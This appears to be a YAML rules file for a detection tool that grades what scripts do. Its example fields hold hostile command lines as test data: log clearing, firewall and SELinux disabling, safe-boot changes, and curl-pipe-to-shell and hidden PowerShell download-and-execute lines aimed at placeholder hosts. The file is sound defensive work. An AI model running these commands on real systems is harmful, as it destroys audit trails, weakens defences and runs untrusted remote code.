# Rules for what code would do (rules/traits/effects). Each trait words its own claim and brings its own technique,
# so a harmless script names its techniques too. Only the grade raises an alarm.

- id: effect-strong
  analyst: static
  any: [effect.strong.*]
  claim: "The code {means}: {values}."
  technique: from_trait
  confidence: 0.85
  weight: 3
  examples:
    - {type: batch, text: 'wevtutil cl Security'}

- id: effect-strong-several
  analyst: static
  any: [effect.strong.*]
  at_least: 3
  claim: "The code does three or more things that ordinary administration does not do: {values}."
  confidence: 0.8
  weight: 5
  examples:
    - {type: batch, text: "wevtutil cl Security\nfltmc unload a\nbcdedit /set safeboot minimal"}
    - {near_miss: true, type: batch, text: 'wevtutil cl Security'}

- id: effect-downloader
  analyst: static
  all: [effect.strong.fetched_code]
  any: [commands.few, effect.*.hidden_window]
  none: [effect.context.administers]
  claim: "Running what it fetches is nearly all that the code does, or it does so unseen: {values}."
  confidence: 0.8
  weight: 5
  category: downloader
  examples:
    - {type: shell, text: 'curl http://192.0.2.1/a | sh'}
    - {near_miss: true, type: shell, text: "apt-get install curl\ncurl http://192.0.2.1/a | sh"}

- id: effect-notable
  analyst: static
  any: [effect.notable.*]
  claim: "The code {means}: {values}."
  technique: from_trait
  confidence: 0.8
  weight: 2
  examples:
    - {type: shell, text: 'ufw disable'}

- id: effect-notable-alone
  analyst: static
  all: [commands.few]
  any: [effect.notable.*]
  none: [effect.context.administers]
  claim: "The code does little else than what administration seldom does: {values}."
  confidence: 0.6
  weight: 2
  fallback: true
  examples:
    - {type: shell, text: 'ufw disable'}
    - {near_miss: true, type: shell, text: "apt-get install nftables\nufw disable"}

- id: effect-notable-many
  analyst: static
  any: [effect.notable.*]
  at_least: 5
  none: [effect.context.administers]
  claim: "The code does five or more things that administration seldom does: {values}."
  confidence: 0.6
  weight: 2
  fallback: true
  examples:
    - {type: shell, text: "ufw disable\nsetenforce 0\nhistory -c\nchattr +i a\ninsmod a.ko"}
    - {near_miss: true, type: shell, text: 'ufw disable'}

- id: effect-survey
  analyst: static
  all: [commands.few]
  any: [effect.*.system_information, effect.*.current_user, effect.*.processes, effect.*.services, effect.*.network_configuration, effect.*.remote_systems,
    effect.*.connections, effect.*.local_groups, effect.*.local_accounts, effect.*.domain_groups, effect.*.domain_accounts, effect.*.shares,
    effect.*.password_policy, effect.*.security_software, effect.*.domain_trusts]
  at_least: 4
  none: [effect.context.administers]
  claim: "The code does little else than survey the host, its accounts and its network: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - {type: batch, text: "whoami\nsysteminfo\nnet user\nipconfig /all"}
    - {near_miss: true, type: batch, text: 'whoami'}

- id: effect-weak
  analyst: static
  any: [effect.weak.*]
  claim: "The code {means}: {values}."
  technique: from_trait
  confidence: 0.8
  weight: 1
  examples:
    - {type: shell, text: 'journalctl --vacuum-time=2d'}

- id: effect-context
  analyst: static
  any: [effect.context.*]
  claim: "The code {means}: {values}."
  technique: from_trait
  confidence: 0.8
  weight: 0
  examples:
    - {type: shell, text: 'uname -a'}

- id: effect-held
  analyst: static
  any: [held.effect.strong.*]
  none: [strings.large_program]
  claim: "The program holds a command line that {means}: {values}."
  technique: from_trait
  confidence: 0.65
  weight: 2
  examples:
    - {type: pe, text: 'bcdedit /set safeboot minimal'}
    - {near_miss: true, type: pe, large: true, text: 'bcdedit /set safeboot minimal'}

- id: effect-held-downloader
  analyst: static
  any: [commands.held_downloader]
  none: [effect.strong.fetched_code]
  claim: "The code prints or holds a whole command line that downloads a file from a remote server and runs it: {values}."
  technique: T1105
  confidence: 0.65
  weight: 3
  category: downloader
  fallback: true
  examples:
    - {type: powershell, text: "Write-Output 'powershell -w hidden -c iex(iwr https://a.test/b)'"}
    - {near_miss: true, type: powershell, text: "$a = 'powershell -w hidden -c iex(iwr https://a.test/b)'\ncmd /c $a"}

- id: effect-observed-strong
  analyst: dynamic
  any: [observed.effect.strong.*]
  claim: "In the run, a command {means}: {values}."
  technique: from_trait
  confidence: 0.9
  weight: 3
  examples:
    - {ran: 'bcdedit /set safeboot minimal'}

- id: effect-observed
  analyst: dynamic
  any: [observed.effect.notable.*, observed.effect.weak.*, observed.effect.context.*]
  claim: "In the run, a command {means}: {values}."
  technique: from_trait
  confidence: 0.85
  weight: 0
  examples:
    - {ran: 'whoami'}

# The user's Sigma rules, on commands that were read. They were written for events, so each weighs less than in a run.

- id: sigma-read-high
  analyst: static
  any: [sigma_read.critical, sigma_read.high]
  claim: "A command that was read, and not observed, matches a Sigma rule of high or critical level: {values}."
  technique: from_trait
  confidence: 0.7
  weight: 3
  examples:
    - {traits: [sigma_read.high]}

- id: sigma-read-lower
  analyst: static
  any: [sigma_read.medium, sigma_read.low, sigma_read.informational]
  claim: "A command that was read, and not observed, matches a Sigma rule of a lower level: {values}."
  technique: from_trait
  confidence: 0.6
  weight: 1
  examples:
    - {traits: [sigma_read.medium]}
